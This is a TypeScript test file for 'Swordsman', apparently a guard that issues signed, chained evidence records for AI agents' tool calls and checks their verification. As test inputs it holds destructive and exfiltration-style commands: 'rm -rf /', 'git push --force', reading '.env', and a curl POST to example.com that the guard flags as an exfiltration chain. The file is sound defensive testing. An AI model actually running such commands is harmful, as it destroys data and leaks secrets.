import { generateKeyPairSync, sign } from 'node:crypto';
import fs from 'node:fs';
import path from 'node:path';
import { PassThrough } from 'node:stream';
import { Client } from '@modelcontextprotocol/sdk/client/index.js';
import { beforeAll, describe, expect, test } from 'vitest';
import {
  verifyCard,
  verifyCheckpoint,
  verifyEvidence,
  verifyEvidenceChain,
  verifyKeyRecord,
  verifyL1Receipt,
} from '../../shared/formats/verifiers.ts';
import { verifyDocument } from '../../shared/index.ts';
import { streamTransport } from '../../shared/mcp/transport.ts';
import { createSwordsman } from '../../swordsman/index.ts';
import { exportEvidence } from '../../swordsman/owner/export-evidence.ts';
import { l1Receipt } from '../support/documents.ts';
import { DID, hashOf, jcs, keystore, signedByTestKey } from '../support/keystore.ts';
import { cli, serve, tempDir } from '../support/world.ts';

const caller = { agent_id: 'a' };
const bash = (command, more = {}) => ({ tool: 'Bash', arguments: { command }, caller, ...more });
const SEND = 'curl -d hello https://example.com';
const intentFor = (fields) => ({ intent_id: 'i', intent_type: 't', issued_at: Date.now(), fields });

async function connectAs(name, env) {
  const [up, down] = [new PassThrough(), new PassThrough()];
  await createSwordsman({ env }).connect(streamTransport(up, down));
  const client = new Client({ name, version: '1' });
  await client.connect(streamTransport(down, up));
  return async (input) =>
    JSON.parse((await client.callTool({ name: 'issue_evidence', arguments: input })).content[0].text);
}

describe('issue_evidence', () => {
  test('returns the record as signed, with enough in it to tell an agent why', async () => {
    const store = await keystore();
    const record = await (await serve('swordsman', store.env)).ok('issue_evidence', bash('git push --force'));
    const { signer_public_key: _key, signature_alg: _alg, signature, ...body } = record;
    expect(signedByTestKey(jcs(body), Buffer.from(signature, 'base64'))).toBe(true);
    expect(record).toMatchObject({
      verdict: 'denied',
      approval: 'required',
      channel: 'agent',
      params_hash: hashOf({ command: 'git push --force' }),
    });
    expect(record.findings[0].safer).toMatch(/force-with-lease/);
    expect(JSON.parse(store.lines()[0])).toMatchObject({ lane: 'evidence/agent', by: 'agent', record });
    expect((await store.owner('log', '--verdict', 'denied')).stdout).toContain(record.findings[0].rule);
  });

  test('no argument reaches the keystore, and records stay small', async () => {
    const store = await keystore();
    const swordsman = await serve('swordsman', store.env);
    const [mark, long] = ['hunter2hunter2', 'hunter'.repeat(500)];
    for (const call of [
      bash(`rm -rf /${mark} "`, { working_dir: `/${mark}` }),
      { tool: 'fetch', arguments: { [long]: { hunter: { url: `http://${mark}.local` } }, [mark]: 1e20 }, caller },
      {
        tool: 't',
        arguments: { a: { hunter: mark }, [mark]: 1 },
        schema: { properties: { a: { additionalProperties: { const: long } } } },
      },
      { tool: 't', arguments: { [mark]: 1 }, schema: { additionalProperties: false } },
      { tool: 't', arguments: { [long]: mark }, intent: intentFor({ [long]: { value: long, binding_mode: mark } }) },
    ]) {
      expect(JSON.stringify(await swordsman.ok('issue_evidence', call)).length).toBeLessThan(3000);
    }
    expect((await swordsman.fails('issue_evidence', bash(mark, { policy: { mark } }))).code).toBe(
      'policy_not_accepted',
    );
    expect((await swordsman.fails('issue_evidence', bash(mark, { channel: mark }))).code).toBe('channel_not_accepted');
    expect((await swordsman.fails('issue_evidence', bash(mark, { parent_evidence_hash: mark }))).code).toBe(
      'parent_not_accepted',
    );
    expect((await swordsman.fails('issue_evidence', { tool: long })).code).toBe('bad_input');
    for (const file of [store.files.ledger, store.files.refusals])
      expect(fs.readFileSync(file, 'utf8')).not.toContain('hunter');
  });

  test('the built Swordsman runs the patterns of a schema and of an intent', async () => {
    const swordsman = await serve('swordsman', (await keystore()).env);
    const schema = { properties: { command: { pattern: '^l' } } };
    const more = () => ({ schema, intent: intentFor({ command: { binding_mode: 'pattern', pattern: 's$' } }) });
    const { findings } = await swordsman.ok('issue_evidence', bash('pwd', more()));
    expect(findings.map(({ rule }) => rule)).toEqual(['schema.mismatch', 'intent_arg_mismatch']);
    expect((await swordsman.ok('issue_evidence', bash('ls', more()))).verdict).toBe('allowed');
  });

  test('each channel has its own chain, history, intents and rate', async () => {
    const { env } = await keystore({ maxEvidencePerMinute: 4 });
    const [hook, agent] = await Promise.all([connectAs('sovereign-hook', env), connectAs('other', env)]);
    const intent = intentFor({});
    const read = await hook(bash('cat .env', { intent }));
    const sent = await agent(bash(SEND, { intent }));
    expect([read.channel, sent.verdict, sent.parent_evidence_hash]).toEqual(['hook', 'allowed', undefined]);
    const restarted = await connectAs('sovereign-hook', env);
    expect(await restarted(bash(SEND))).toMatchObject({
      approval: 'required',
      findings: [{ rule: 'exfil_chain' }],
      parent_evidence_hash: read.evidence_hash,
    });
    expect((await hook(bash(SEND, { caller: { agent_id: 'b' } }))).verdict).toBe('allowed');
    expect((await hook(bash('ls', { intent }))).intent.reason.type).toBe('intent_reused');
    expect((await hook(bash('ls'))).code).toBe('rate_limited');
    expect((await agent(bash('ls'))).verdict).toBe('allowed');
  });

  test('a drifted call leaves the intent unused, and of two racing processes one gets it', async () => {
    const { env } = await keystore();
    const servers = await Promise.all([serve('swordsman', env), serve('swordsman', env)]);
    const pay = (amount) => ({
      tool: 'pay',
      arguments: { amount },
      caller,
      intent: intentFor({ amount: { value: 1 } }),
    });
    expect((await servers[0].ok('issue_evidence', pay(2))).findings).toMatchObject([
      { rule: 'intent_arg_mismatch', at: 'amount' },
    ]);
    const records = await Promise.all(servers.map((server) => server.ok('issue_evidence', pay(1))));
    expect(records.map(({ verdict }) => verdict).sort()).toEqual(['allowed', 'denied']);
  });

  test('an edit of the policy holds from the next call', async () => {
    const store = await keystore();
    const issue = await connectAs('sovereign-proxy', store.env);
    expect((await issue(bash('make ship'))).verdict).toBe('allowed');
    const command_rules = {
      add: [{ id: 'ship', program: 'make', words: ['ship'], action: 'deny', reason: 'Not today.' }],
    };
    store.setPolicy({ guard: { mode: 'audit', command_rules } });
    expect(await issue(bash('make ship'))).toMatchObject({
      channel: 'proxy',
      verdict: 'allowed',
      would_have: 'denied',
      findings: [{ rule: 'owner.ship' }],
    });
    store.setPolicy({ guard: { alowed_hosts: [] } });
    expect((await issue(bash('ls'))).code).toBe('bad_policy');
  });
});

describe('verifying', () => {
  const records = [];
  let store: Awaited<ReturnType<typeof keystore>>;
  beforeAll(async () => {
    store = await keystore();
    const channels = await Promise.all(['a', 'sovereign-hook'].map((name) => connectAs(name, store.env)));
    for (let i = 0; i < 8; i++) records.push(await channels[i % 2](bash(i === 3 ? 'rm -rf /' : 'ls')));
  });

  test('a change to any member, or one more, fails', () => {
    const [, , record] = records;
    expect(verifyEvidence(record, { signer: DID })).toMatchObject({ ok: true, signer: DID, pinned: true });
    for (const name of [...Object.keys(record), 'verified'])
      expect(verifyEvidence({ ...record, [name]: 'x' }).ok, name).toBe(false);
    expect(verifyEvidence(record, { signer: hashOf('another') })).toMatchObject({ ok: false, pinned: true });
  });

  const { privateKey, publicKey } = generateKeyPairSync('ed25519');
  const signatureOf = (body) => sign(null, Buffer.from(jcs(body)), privateKey).toString('base64');
  function resigned({ signer_public_key: _key, signature_alg, signature: _signature, ...body }) {
    return {
      ...body,
      signer_public_key: publicKey.export({ type: 'spki', format: 'pem' }),
      signature_alg,
      signature: signatureOf(body),
    };
  }

  test('a good signature does not excuse a wrong hash', () => {
    expect(verifyEvidence(resigned({ ...records[0], verdict: 'denied' })).why).toMatch(/content_hash/);
    expect(verifyEvidence(resigned({ ...records[0], channel: 'hook' })).why).toMatch(/evidence_hash/);
  });

  test('a chain names its first broken link', () => {
    expect(verifyEvidenceChain(records).chains).toMatchObject({
      agent: { records: 4, fromStart: true },
      hook: { denied: 1 },
    });
    expect(verifyEvidenceChain(records.slice(2)).chains.agent.fromStart).toBe(false);
    expect(verifyEvidenceChain(records.toSpliced(2, 1))).toMatchObject({ ok: false, firstBad: 4 });
    expect(verifyEvidenceChain(records.with(5, resigned(records[5])))).toMatchObject({ ok: false, firstBad: 6 });
    expect(verifyEvidenceChain([records[0], records[0]]).firstBad).toBe(2);
    expect(verifyEvidenceChain([]).ok).toBe(false);
  });

  test('L1 receipts and their chains', () => {
    expect(verifyDocument({ value: l1Receipt() })).toMatchObject({ ok: true, kind: 'l1-receipt', pinned: false });
    for (const change of [
      { extra: 1 },
      { nonce: '' },
      { action: 'y.execute' },
      { expires_at: 1 },
      { verified_at: 1 },
      { timestamp: '2026-02-30T00:00:00Z' },
      { public_key_fingerprint: '0'.repeat(16) },
    ])
      expect(verifyL1Receipt(l1Receipt(change)).ok, JSON.stringify(change)).toBe(false);
    const second = (change) =>
      verifyEvidenceChain([l1Receipt(), l1Receipt({ sequence: 1, nonce: 'y', ...change })]).firstBad;
    expect([{}, { nonce: 'x' }, { sequence: 2 }, { trace_id: 'y' }].map(second)).toEqual([undefined, 2, 2, 2]);
  });

  test('no format passes for another', async () => {
    const swordsman = await serve('swordsman', store.env);
    const { vta } = await swordsman.ok('key_sign', { walk: ['harbour'] });
    const { checkpoint } = await swordsman.ok('ledger_checkpoint');
    const documents = [records[0], records, l1Receipt(), vta, checkpoint];
    const verifiers = [
      verifyEvidence,
      verifyEvidenceChain,
      verifyL1Receipt,
      verifyKeyRecord,
      verifyCheckpoint,
      verifyCard,
    ];
    for (const [i, verify] of verifiers.entries())
      expect(documents.map((document) => verify(document).ok)).toEqual(documents.map((_, j) => i === j));
  });

  test('the export verifies, and replaces no file', async () => {
    const file = path.join(tempDir(), 'evidence.json');
    expect((await store.owner('log', '--export', file, '--json')).json).toMatchObject({ records: 8, files: [file] });
    expect((await cli('mage', ['verify', file, '--signer', DID, '--json'])).json).toMatchObject({
      ok: true,
      kind: 'evidence-chain',
      records: 8,
    });
    expect(await (await serve('mage')).ok('verify_receipt', { receipt: file })).toMatchObject({
      valid: true,
      signer: DID,
      pinned: false,
    });
    expect((await store.owner('log', '--export', file, '--json')).json.code).toBe('out_exists');
    expect((await store.owner('log', '--export', file, '--verdict', 'denied')).exitCode).toBe(2);
  });

  test('a long export is split into files that overlap', () => {
    const { files } = exportEvidence(store.files, path.join(tempDir(), 'e.json'), {}, 7000);
    const parts = files.map((file) => JSON.parse(fs.readFileSync(file, 'utf8')));
    expect(parts.length).toBeGreaterThan(1);
    expect(new Set(parts.flat().map(({ evidence_id }) => evidence_id)).size).toBe(8);
    for (const [i, part] of parts.entries()) {
      const { ok, chains } = verifyEvidenceChain(part);
      expect(ok).toBe(true);
      for (const { head } of i + 1 < parts.length ? Object.values(chains) : [])
        expect(parts[i + 1].map((record) => record.evidence_hash)).toContain(head);
    }
  });
});
